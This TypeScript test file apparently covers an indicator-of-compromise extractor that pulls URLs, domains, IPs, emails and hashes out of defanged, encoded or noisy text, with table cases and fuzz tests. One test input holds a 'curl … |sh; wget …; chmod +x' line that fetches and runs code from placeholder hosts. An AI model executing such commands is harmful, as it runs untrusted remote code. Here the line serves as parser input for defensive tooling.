import { classifyObserved } from '../../../nodes/shared/indicators/parse/classify';
import { defang } from '../../../nodes/shared/indicators/parse/refang';
import { fc } from '../../support/seeded';
import { indicator, noise } from './arbitraries';
import { extract } from './extraction';

const MD5 = 'ab'.repeat(16);

test.each([
	[
		'setup.exe, report.pdf, v1.2.3.4.5 (see https://bad.example/a). <a href="http://bad.example/?a=1&amp;b=2">x</a>',
		['https://bad.example/a', 'http://bad.example/?a=1&b=2'],
	],
	[
		"<a href='http://a.example/x'>b.example</a> http://c.example/o'k",
		['http://a.example/x', 'b.example', "http://c.example/o'k"],
	],
	[
		'[http://a.example/1](http://b.example/x_(y)), **c.example**',
		['http://a.example/1', 'http://b.example/x_(y)', 'c.example'],
	],
	['http://a.example/x,z,http://b.example/y', ['http://a.example/x,z', 'http://b.example/y']],
	['setup[.]exe is meant', ['setup.exe']],
	['see bad[.]example[.] Then bad.example. Then BAD.example!', ['bad.example']],
	['wait...bad.example', ['bad.example']],
	['Bücher.example 访问bad.example了解', ['xn--bcher-kva.example', 'bad.example']],
	[
		'From: "A" <first.last+x@Mail.example>, b [at] bad [dot] example',
		['first.last+x@mail.example', 'b@bad.example'],
	],
	[
		'src=192.0.2.1:51000 dst=198.51.100.2/443 range 203.0.113.1-203.0.113.9',
		['192.0.2.1:51000', '198.51.100.2', '203.0.113.1', '203.0.113.9'],
	],
	[
		'[2001:db8::1]:443, addr:2001:DB8::2. ::ffff:192.0.2.1',
		['[2001:db8::1]:443', '2001:db8::2', '192.0.2.1'],
	],
	['12:30:45 00:1a:2b:3c:4d:5e std::vector a::b 1.2.3 999.1.1.1 v1.2.3.4 Chrome/120.0.0.0', []],
	['/tmp/run.sh C:\\Users\\a\\notes.md \\\\share.example\\x', ['share.example']],
	[
		'GET bad.example:8080/gate.php?id=1 and bad.example:53',
		['http://bad.example:8080/gate.php?id=1', 'bad.example'],
	],
	[
		`${MD5.toUpperCase()}.exe sha256:${'c'.repeat(64)} ${'d'.repeat(96)} ${'e'.repeat(33)} x${'f'.repeat(32)}`,
		[MD5, 'c'.repeat(64), 'd'.repeat(96)],
	],
	[
		'{"url":"http:\\/\\/a.example\\/x","note":"one\\nb.example"}',
		['http://a.example/x', 'b.example'],
	],
	['ba\u200Bd&#46;example', ['bad.example']],
	['GET,https://a.example/x,200,192.0.2.1', ['https://a.example/x', '192.0.2.1']],
	[
		'url=https://a.example/x;dst=192.0.2.1 https://b.example,c.example',
		['https://a.example/x', '192.0.2.1', 'https://b.example/', 'c.example'],
	],
	[
		'curl http://a.example/x|sh; wget http://b.example/y;chmod +x y <http://c.example/z;id=1|click>',
		['http://a.example/x', 'http://b.example/y', 'http://c.example/z;id=1'],
	],
	[
		'to=https%3A%2F%2Fa.example%2Flogin&q=see%20b.example',
		['https://a.example/login', 'b.example'],
	],
	[
		'https://gate.example/?url=https%3A%2F%2Fbad.example%2Fa&x=1',
		['https://gate.example/?url=https%3A%2F%2Fbad.example%2Fa&x=1', 'https://bad.example/a'],
	],
	[
		'app: {"msg":"seen\\na.example\\t192.0.2.1"}#011b.example',
		['a.example', '192.0.2.1', 'b.example'],
	],
	[
		'https://10.0.0.5에서 _a.example_ _dmarc.b.example c [.]example',
		['https://10.0.0.5/', 'a.example', '_dmarc.b.example', 'c.example'],
	],
	['ftp://svc.backup:p/w@10.0.0.5/x', []],
	[
		'ssh root@192.0.2.1; IP 198.51.100.2.51234 > 203.0.113.3.443: 1.2.3.4.55',
		['192.0.2.1', '198.51.100.2:51234', '203.0.113.3:443'],
	],
	['10.0.0.5:5000-192.0.2.1:443', ['10.0.0.5:5000', '192.0.2.1:443']],
])('%s', async (text, expected) => expect(await extract(text)).toEqual(expected));

test('any indicator is found inside a sentence, plain or defanged', async () => {
	const frames = fc.constantFrom(
		'It called @.',
		'(@)',
		'"@", then',
		'<td>@</td>',
		'x=@;',
		"'@'",
		'@\r\nnext',
	);
	await fc.assert(
		fc.asyncProperty(indicator, frames, fc.boolean(), async (value, frame, defanged) => {
			expect(await extract(frame.replace('@', () => (defanged ? defang(value) : value)))).toEqual([
				value,
			]);
		}),
		{ numRuns: 1000 },
	);
});

test('no text makes it throw, and all it finds is canonical', async () => {
	await fc.assert(
		fc.asyncProperty(noise, async (text) => {
			for (const value of await extract(text)) expect(classifyObserved(value)?.value).toBe(value);
		}),
		{ numRuns: 2500 },
	);
});

test.each(['a.', '1.', '[.', '[.]', 'a', ':', 'a@', 'http://', ')', 'ü.', "'http://a'"])(
	'a long run of %s does not hide what follows',
	async (unit) => {
		expect(await extract(`${unit.repeat(40_000)} bad.example`)).toContain('bad.example');
	},
);
